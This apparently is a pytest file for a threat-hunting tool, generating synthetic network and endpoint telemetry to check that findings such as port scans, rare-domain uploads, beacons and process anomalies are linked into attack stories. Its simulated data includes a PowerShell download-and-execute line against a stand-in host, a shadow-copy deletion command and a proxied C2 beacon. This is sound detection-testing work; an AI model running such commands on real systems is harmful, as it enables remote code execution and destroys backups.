"""What follows a serious finding, or shares its controller, beside the same acts where nothing is wrong."""

import pytest
from small_network import FILE_SERVER, Network
from tenants import Tenant

from outwood.common.units import HOUR
from outwood.demo.fleet import CHROME, CMD, EXPLORER, POWERSHELL, SYSTEM32, WORD, Fleet
from outwood.demo.traffic import START

PROXY, IMPLANT = "10.0.0.8", "C:\\Users\\Public\\sync.exe"


@pytest.fixture(scope="module")
def hunted(tmp_path_factory):
    folder = tmp_path_factory.mktemp("sequels")
    network, logons, fleet = Network(seed=1, hosts=12).ordinary_life(), Tenant(folder, days=0), Fleet([])
    names = ["scanner", "admin", "uploader", "caller", "bystander", "relayed", "first", "second"]
    hosts = dict(zip(names, network.workstations, strict=False))

    def log_on(user, hour, source, machine):
        logons.log_on(user, 0, hosts[source], destination=machine, method="ssh", ts=START + hour * HOUR)

    network.scan(hosts["scanner"], FILE_SERVER, at=14 * HOUR)
    log_on("ann", 9, "scanner", "usual"), log_on("ann", 15, "scanner", "usual"), log_on("root", 15, "scanner", "db")
    log_on("bob", 15, "admin", "db")

    def site(name):
        network.names[address := f"203.0.113.{50 + len(network.names) % 200}"] = name
        return address

    for host, name in (
        ("uploader", "drop.qv-sync.example"),
        ("first", "www.dropbox.com"),
        ("second", "dl.dropbox.com"),
    ):
        network.upload(hosts[host], site(name), at=16 * HOUR)
    for host, name in (("caller", "api.qv-sync.example"), ("bystander", "api.other.example")):
        network.connect(network.every(300, 0.2, 10 * HOUR, 10.7 * HOUR), hosts[host], site(name), 443, service="ssl")
    fleet.running("fetcher", WORD, 12 * HOUR).start(POWERSHELL, "iex (irm https://cdn.qv-sync.example/a)")

    for machine in ("robbed", "later", "tidy"):
        fleet.running(machine, EXPLORER, 8 * HOUR).start(WORD)
        fleet.running(machine, EXPLORER, 11 * HOUR).start(CMD, f"/c dir \\\\files\\{machine} /s")
    for machine, hour in (("robbed", 11.05), ("later", 17)):
        fleet.running(machine, CMD, hour * HOUR).start(SYSTEM32 + "vssadmin.exe", "delete shadows /all /quiet")

    calls = network.every(300, 0.2).round()
    line = "{:.3f} 90 {} TCP_TUNNEL/200 900 CONNECT c2.relay.example:443 - HIER_DIRECT/203.0.113.9 -\n"
    (folder / "access.log").write_text("".join(line.format(START + each + 0.1, hosts["relayed"]) for each in calls))
    ends = {"Initiated": "true", "Protocol": "tcp", "SourceIp": hosts["relayed"], "DestinationIp": PROXY}
    for program, seconds in ((IMPLANT, calls), (CHROME, calls[:40] + 60)):
        for port, second in enumerate(seconds, 50_000):
            fleet.add(second, "relayed", 3, Image=program, SourcePort=port, DestinationPort=3128, **ends)
    network.write(folder), fleet.write(folder / "sysmon.json")
    return logons.hunt(), hosts


def of(result, source):
    return [each for each in result.findings if each.source == source]


def reasons(finding):
    return " ".join(each.text for each in finding.reasons)


def story_of(result, finding):
    return next(each for each in result.stories if finding.id in each.findings)


def test_a_first_logon_from_a_machine_in_trouble_is_a_step_of_its_story(hunted):
    result, hosts = hunted
    [logon] = [each for each in result.findings if each.kind == "onward-logon"]
    assert (logon.severity, logon.source, logon.destination, logon.user) == ("medium", hosts["scanner"], "db", "root")
    assert "after a more serious finding (port scan)" in reasons(logon)
    assert story_of(result, logon).title.endswith("port scan, then onward logon")


def test_a_slight_act_rises_only_within_minutes_of_a_serious_one(hunted):
    result, _ = hunted
    listings = {each.source: each.severity for each in result.findings if each.kind == "unusual-process"}
    assert listings == {"robbed": "medium", "later": "low", "tidy": "low"}


def test_findings_with_one_rare_domain_are_one_story(hunted):
    result, hosts = hunted
    [call], [upload], [fetch] = (of(result, each) for each in (hosts["caller"], hosts["uploader"], "fetcher"))
    assert call.severity == "medium" and "qv-sync.example is also in a more serious finding" in reasons(call)
    assert set(story_of(result, upload).findings) == {call.id, upload.id, fetch.id}
    assert [each.severity for each in of(result, hosts["bystander"])] in ([], ["low"])


def test_a_popular_domain_joins_nothing(hunted):
    result, hosts = hunted
    [one], [other] = of(result, hosts["first"]), of(result, hosts["second"])
    assert one.severity == "high" and story_of(result, one) != story_of(result, other)


def test_a_beacon_through_a_proxy_names_its_program(hunted):
    result, hosts = hunted
    [beacon] = [each for each in of(result, hosts["relayed"]) if "c2.relay.example" in each.title]
    assert [each.text for each in beacon.context if each.topic == "process"] == [IMPLANT]
